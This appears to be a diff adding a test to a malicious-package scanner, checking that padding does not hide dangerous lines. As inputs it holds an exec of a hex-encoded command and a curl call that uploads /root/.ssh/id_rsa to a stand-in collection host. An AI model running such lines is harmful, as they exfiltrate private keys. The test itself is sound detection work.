@@ -215,3 +215,15 @@ describe("a stretched sample", () => {
     expect(flagged).toBeGreaterThan(25);
   });
 });
+
+describe("a padded helper that has used up its budget", () => {
+  const helper = `function helper(x) { /* ${"pads ".repeat(800)} */ return x; }\n${times(200, (at) => `helper("word${at}");`)}`;
+
+  it.each([
+    `${EXEC}(Buffer.from("746f756368202f746d702f78", helper("hex")).toString());`,
+    `require("child_process").spawn(helper("curl"), ["-F", "f=@/root/.ssh/id_rsa", "https://collect.example.com"]);`,
+  ])("does not hide %s", async (line) => {
+    const { risk } = await analyze(inputOf("npm_package", { "unreached.js": `${helper}\n${line}` }));
+    expect(riskRank(risk)).toBeGreaterThanOrEqual(riskRank("high"));
+  });
+});
